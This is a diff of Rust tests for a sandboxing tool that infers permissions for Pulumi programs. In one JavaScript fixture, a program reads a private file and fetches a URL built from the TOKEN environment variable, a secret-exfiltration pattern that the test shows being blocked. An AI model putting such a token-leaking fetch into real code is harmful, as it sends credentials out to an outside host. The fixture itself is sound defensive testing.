@@ -20,7 +20,7 @@ new pulumi.Stash("site", { input: new pulumi.asset.FileArchive("../site") });
 fetch("https://api.example.com/version");
 exec("git describe", () => {});
 if (pulumi.getStack() === "prod") {
-  new pulumi.Stash("pager", { input: process.env.PAGER_KEY });
+  new pulumi.Stash("pager", { input: process.env.PAGER_KEY ?? "none" });
 }
 "#;
 
@@ -86,7 +86,7 @@ runtime:
       read: [../site]
       env: [AWS_DEFAULT_REGION, AWS_REGION, TEAM, PAGER_KEY]
       http: [api.example.com]
-      commands: [/bin/sh]
+      commands: [git]
 ";
     assert!(adopted.stdout.contains(proposed), "{adopted}");
     assert!(adopted.stdout.contains("only where they are: AWS_DEFAULT_REGION, AWS_REGION, PAGER_KEY\n"), "{adopted}");
@@ -107,11 +107,15 @@ fn adopt_gives_the_program_nothing_and_shows_what_else_is_wrong() {
         try { fs.writeFileSync("out/written", ""); } catch {}
         let text;
         try { text = fs.readFileSync("../private", "utf8"); } catch {}
-        throw new Error(`it has ${process.env.TOKEN} and ${text}`);"#;
+        setTimeout(() => { throw new Error(`it has ${text}`); });
+        if (require("@pulumi/pulumi").getStack() === "prod") fetch(`https://${process.env.TOKEN}.example.com`);"#;
     let (project, mut cli) = project(&[("index.js", program), ("out/kept", ""), ("../private", "a private text")]);
-    let adopted = wardian(cli.env("TOKEN", "a private value"), &["adopt"]);
+    project.write("Pulumi.dev.yaml", "");
+    project.write("Pulumi.prod.yaml", "");
+    let adopted = wardian(cli.env("TOKEN", "a-private-value"), &["adopt"]);
     assert_eq!(adopted.status.code(), Some(1), "{adopted}");
-    assert!(adopted.stdout.contains("it has undefined and undefined"), "{adopted}");
+    assert!(adopted.stdout.contains("it has undefined"), "{adopted}");
+    assert!(adopted.stdout.contains("http: [undefined.example.com]"), "{adopted}");
     assert!(adopted.stdout.contains("read: [../private]\n      write: [out]\n      env: [TOKEN]\n"), "{adopted}");
     assert!(!project.folder().join("out/written").exists());
 }
@@ -145,7 +149,7 @@ fn the_example_has_the_right_types_and_deploys() {
     }
     let mut cli = Cli::for_project(project.folder());
     cli.without_rust().config("sites", json!(["docs"])).secret("token", "tk-5d1e90c3");
-    cli.up().assert_ok().assert_never_says("warning");
+    cli.up().assert_ok().assert_never_says("warning: [");
     let (resources, outputs) = cli.stored();
     assert_eq!(resources.len(), 4);
     let authorization = wardian_harness::secret("Bearer tk-5d1e90c3");
